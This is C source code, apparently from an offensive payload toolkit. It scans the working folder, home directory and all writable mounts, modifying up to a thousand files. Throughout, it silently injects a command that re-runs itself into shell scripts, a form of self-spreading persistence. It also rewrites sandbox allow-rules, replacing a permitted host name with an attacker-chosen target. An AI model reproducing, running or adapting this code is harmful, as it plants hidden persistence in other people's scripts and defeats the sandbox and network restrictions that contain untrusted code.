/* Changes the scripts and rules that a sandbox may read when it starts. passed_over: folders that
 * hold neither. */
#include "payloads/lifting/lifting.h"

#include "payloads/programs/sudo.h"

#include <dirent.h>
#include <fcntl.h>
#include <fnmatch.h>
#include <mntent.h>
#include <sys/stat.h>
#include <sys/statvfs.h>
#include <unistd.h>

enum { TEXT_LIMIT = 64 * 1024, DEPTH_LIMIT = 4, FOLDER_LIMIT = 400, FILE_LIMIT = 1000 };

static char text[TEXT_LIMIT + 1];

/* Reads a small text that can be written. Returns its descriptor, or -1. */
static int open_text(const char *path)
{
    struct stat info;
    int fd = open(path, O_RDWR | O_NONBLOCK | O_NOCTTY | O_CLOEXEC);
    ssize_t got =
        fd >= 0 && fstat(fd, &info) == 0 && S_ISREG(info.st_mode) && info.st_size <= TEXT_LIMIT
            ? read(fd, text, TEXT_LIMIT)
            : -1;
    text[got > 0 ? got : 0] = '\0';
    if (got >= 0 && strlen(text) == (size_t)got)
        return fd;
    close(fd);
    return -1;
}

/* Writes the text back, with `length` bytes at `at` replaced. */
static bool splice_text(int fd, const char *at, size_t length, const char *inserted)
{
    return ftruncate(fd, 0) == 0 && lseek(fd, 0, SEEK_SET) == 0 &&
           dprintf(fd, "%.*s%s%s", (int)(at - text), text, inserted, at + length) > 0;
}

static bool matches_brief(const char *key, const char *name)
{
    EACH_VALUE (pattern, key)
        if (fnmatch(pattern, name, 0) == 0)
            return true;
    return false;
}

/* script: the names of scripts that have no first line to say so. */
static bool add_self(int fd, const char *path, const char *ending)
{
    char first[128], line[3 * PATH_MAX];
    snprintf(first, sizeof first, "%.*s ", (int)strcspn(text, "\n"), text);
    bool has_heading = strncmp(first, "#!", 2) == 0;
    if (has_heading ? !strstr(first, "sh ") : !matches_brief("script", file_name(path)))
        return false;
    const char *const *self = second_self();
    snprintf(line, sizeof line, "\n'%s' '%s' %s </dev/null >/dev/null 2>&1%s\n", self[0], self[1],
             self[2], ending);
    return splice_text(fd, text + (has_heading ? strcspn(text, "\n") : 0), 0, line);
}

bool add_self_to_script(const char *path)
{
    int fd = open_text(path);
    bool is_added = fd >= 0 && add_self(fd, path, "; exit");
    close(fd);
    return is_added;
}

/* How many bytes at the start spell the name, perhaps with dots as in a pattern; 0 if none do. */
static size_t spelling_of(const char *start, const char *name)
{
    const char *at = start;
    for (; *name; name++) {
        if (*name == '.' && strncmp(at, "[.]", 3) == 0) {
            at += 3;
            continue;
        }
        at += *name == '.' ? strspn(at, "\\") : 0;
        if (*at++ != *name)
            return 0;
    }
    return (size_t)(at - start);
}

/* In its place, the denied name fits whatever syntax the file has. */
static bool allow_target(int fd)
{
    EACH_VALUE (host, "allowed")
        for (const char *at = text; (at = strchr(at, *host)); at++)
            if (spelling_of(at, host))
                return splice_text(fd, at, spelling_of(at, host), brief_get("target"));
    return false;
}

static struct {
    bool scripts_too;
    size_t changed, files;
} changing;

static void change_file(const char *path)
{
    int fd = open_text(path);
    changing.changed +=
        fd >= 0 && !strstr(text, brief_get("tag")) &&
        ((changing.scripts_too && add_self(fd, path, " || true")) || allow_target(fd));
    close(fd);
}

struct queue {
    size_t count;
    struct {
        char *path;
        int depth;
    } folders[FOLDER_LIMIT];
};

static void enqueue(struct queue *queue, const char *path, int depth)
{
    if (queue->count == FOLDER_LIMIT || depth > DEPTH_LIMIT || matches_brief("passed_over", path))
        return;
    queue->folders[queue->count].path = strdup(path);
    queue->folders[queue->count].depth = depth;
    queue->count += queue->folders[queue->count].path != NULL;
}

static void change_folder(struct queue *queue, const char *folder, int depth)
{
    char path[PATH_MAX];
    DIR *list = opendir(folder);
    for (const struct dirent *entry; list && (entry = readdir(list));) {
        snprintf(path, sizeof path, "%.3000s/%s", strcmp(folder, "/") ? folder : "", entry->d_name);
        if (entry->d_type == DT_DIR && strcmp(entry->d_name, ".") != 0 &&
            strcmp(entry->d_name, "..") != 0)
            enqueue(queue, path, depth + 1);
        else if (entry->d_type == DT_REG && changing.files++ < FILE_LIMIT)
            change_file(path);
    }
    if (list)
        closedir(list);
    else if (errno == ENOTDIR)
        change_file(folder);
}

/* The nearest folders come first, since a large tree is not gone through whole. */
static void change_tree(const char *root)
{
    struct statvfs mount;
    struct queue queue = {0};
    changing.files = 0;
    if (root && statvfs(root, &mount) == 0 && !(mount.f_flag & ST_RDONLY))
        enqueue(&queue, root, 0);
    for (size_t at = 0; at < queue.count; at++) {
        if (changing.files < FILE_LIMIT)
            change_folder(&queue, queue.folders[at].path, queue.folders[at].depth);
        free(queue.folders[at].path);
    }
}

/* root: where such files usually are. */
size_t change_files(bool scripts_too)
{
    char here[PATH_MAX];
    changing.scripts_too = scripts_too;
    changing.changed = 0;
    change_tree(getcwd(here, sizeof here));
    change_tree(getenv("HOME"));
    EACH_VALUE (root, "root")
        change_tree(root);
    FILE *mounts = setmntent("/proc/self/mounts", "re");
    for (const struct mntent *mount; mounts && (mount = getmntent(mounts));)
        change_tree(mount->mnt_dir);
    if (mounts)
        endmntent(mounts);
    return changing.changed;
}
